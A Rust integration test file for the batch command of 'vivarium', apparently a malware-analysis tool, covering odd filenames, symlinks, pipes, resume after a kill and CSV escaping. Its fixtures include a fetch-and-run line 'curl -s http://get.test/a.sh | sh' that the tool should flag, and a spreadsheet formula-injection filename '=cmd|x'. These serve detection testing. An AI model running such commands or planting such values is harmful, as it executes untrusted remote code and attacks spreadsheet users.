//! `vivarium batch` over small, awkward corpora.

use std::ffi::OsStr;
use std::fs;
use std::os::unix::ffi::OsStrExt;
use std::os::unix::fs::symlink;
use std::path::Path;
use std::process::{Command, Stdio};

use serde_json::Value;

use super::rig::*;

fn rows(file: &Path) -> Value {
    fs::read_to_string(file)
        .unwrap_or_default()
        .lines()
        .filter_map(|line| serde_json::from_str::<Value>(line).ok())
        .collect()
}

#[test]
fn every_input_gets_one_row_whatever_its_name_or_content() {
    let (home, corpus) = (home_with(""), tempfile::tempdir().unwrap());
    let path = |name: &[u8]| corpus.path().join(OsStr::from_bytes(name));
    fs::create_dir(path(b"deep")).unwrap();
    for name in [&b"=cmd|x"[..], b"new\nline", b"\xff", b"\\xff", b"deep/.hidden", b"deep/\"a\",b"] {
        fs::write(path(name), "the same text").unwrap();
    }
    fs::write(path(b"empty"), "").unwrap();
    fs::write(path(b"get.sh"), "curl -s http://get.test/a.sh | sh").unwrap();
    fs::write(path(b"hello"), compile("hello.c", &[])).unwrap();
    symlink("nowhere", path(b"dangling")).unwrap();
    symlink(".", path(b"loop")).unwrap();
    succeed(Command::new("mkfifo").arg(path(b"pipe")));
    let batch =
        |arguments: &[&str]| succeed(vivarium_in(home.path()).current_dir(&corpus).arg("batch").args(arguments));

    let said = batch(&[".", "deep", "--keep", "flagged", "--out", "out.jsonl"]);
    for expected in [
        "12 inputs: 0 malicious, 1 suspicious, 3 inconclusive, 8 clean",
        "ran-downloaded-content",
        "get[.]test",
        "3  input_failed",
    ] {
        assert!(said.contains(expected), "{expected} is not in:\n{said}");
    }
    let all = rows(&path(b"out.jsonl"));
    assert_eq!(each(&all, "path").into_iter().collect::<std::collections::HashSet<_>>().len(), 12);
    let [script, program, pipe] = ["./get.sh", "./hello", "./pipe"].map(|name| find(&all, "path", name));
    assert!(
        list(&script["techniques"]).contains(&"T1105".into())
            && list(&script["indicators"]).contains(&"get.test".into())
    );
    assert_eq!([&program["type"], &program["architecture"], &pipe["verdict"]], ["elf", "x86_64", "inconclusive"]);
    assert!(pipe["error"].as_str().unwrap().contains("it is a pipe"));
    batch(&[corpus.path().to_str().unwrap(), "--keep", "flagged", "--out", "out.jsonl"]);
    assert_eq!(rows(&path(b"out.jsonl")), all, "another spelling of the same inputs adds nothing");

    batch(&["=cmd|x", "new\nline", "--out", "out.csv"]);
    let mut cells: Vec<_> = csv::Reader::from_path(path(b"out.csv"))
        .unwrap()
        .records()
        .map(|record| record.unwrap()[0].to_owned())
        .collect();
    cells.sort();
    assert_eq!(cells, ["'=cmd|x", "new\nline"]);

    let service = Service::start_in(home, Vec::new(), 0);
    let client = service.client("soc", "analyst");
    assert_eq!(client.search("batch:1 get.test"), ids(&[script]));
    assert_eq!([&client.now(script)["kept"], &client.now(program)["kept"]], ["evidence", "report"]);
}

#[test]
fn a_batch_is_tried_killed_resumed_and_partly_redone() {
    let (service, corpus) = (Service::start("", 0), tempfile::tempdir().unwrap());
    (0..14).for_each(|number| fs::write(corpus.path().join(format!("{number}.txt")), number.to_string()).unwrap());
    fs::write(corpus.path().join("z.sh"), "echo done").unwrap();
    let out = service.home.path().join("out.jsonl");
    let batch = |arguments: &[&str]| {
        let mut command = service.command(&["batch", corpus.path().to_str().unwrap(), "--out", out.to_str().unwrap()]);
        command.args(arguments);
        command
    };
    assert!(succeed(&mut batch(&["--static", "--sample", "2"])).contains("Forecast for the other 13"));
    let mut killed = batch(&["--static", "--workers", "1"]).stderr(Stdio::null()).spawn().unwrap();
    wait_until("it was under way", || list(&rows(&out)).len() > 3);
    killed.kill().unwrap();
    killed.wait().unwrap();
    let before = rows(&out);
    assert!(list(&before).len() < 15);

    assert!(String::from_utf8_lossy(&batch(&[]).output().unwrap().stderr).contains("other options"));
    succeed(&mut batch(&["--static"]));
    let resumed = rows(&out);
    assert!(list(&resumed).starts_with(list(&before)) && list(&resumed).len() == 15);
    assert_eq!(service.sql("SELECT (SELECT count(*) FROM submissions), (SELECT count(*) FROM reports)"), "15|15");

    // With no worker it cannot finish, so it is stopped with the row taken out.
    let redo = Process(batch(&["--redo-gap", "not_run", "--workers", "0"]).stderr(Stdio::null()).spawn().unwrap());
    wait_until("it was queued", || service.sql("SELECT count(*) FROM submissions") == "16");
    drop(redo);
    succeed(batch(&["--redo-gap", "not_run"]).current_dir("/"));
    assert_eq!(service.sql("SELECT count(*) FROM submissions"), "16");
    let redone = rows(&out);
    assert_eq!(each(&redone, "verdict"), ["clean"; 15]);
    assert_eq!(list(&redone).iter().filter(|row| !list(&resumed).contains(row)).count(), 1);
}
